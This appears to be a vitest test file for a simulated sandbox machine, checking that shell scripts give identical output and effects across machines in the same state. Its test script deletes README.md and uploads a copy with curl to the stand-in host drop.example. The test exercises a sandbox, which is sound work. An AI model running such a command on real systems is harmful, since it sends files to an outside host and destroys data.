import { expect, it } from "vitest";
import { machine } from "../test/machine";

it.each(["true", "false"])(
  "a command that ends in %s does the same on every machine in the same state",
  async (end) => {
    const script = `cat README.md > copy; rm README.md; curl -d @copy https://drop.example/; ${end}`;
    const boxes = [machine("coding"), machine("coding"), machine("coding")] as const;
    const together = await Promise.all([boxes[0].sh(script), boxes[1].sh(script)]);
    expect([together[1], await boxes[2].sh(script)]).toEqual([together[0], together[0]]);
    expect(together[0].startsWith("Error")).toBe(end === "false");
    for (const box of boxes) {
      expect(box.sent()).toHaveLength(1);
      expect(box.effects).toEqual(boxes[0].effects);
      expect(box.content("/home/dev/shop/README.md")).toBeUndefined();
    }
  },
);

it("a command runs again once the machine has changed", async () => {
  const box = machine("coding");
  const count = () => box.sh("echo x >> marks; wc -l < marks");
  expect([await count(), await count()]).toEqual(["1", "2"]);
});
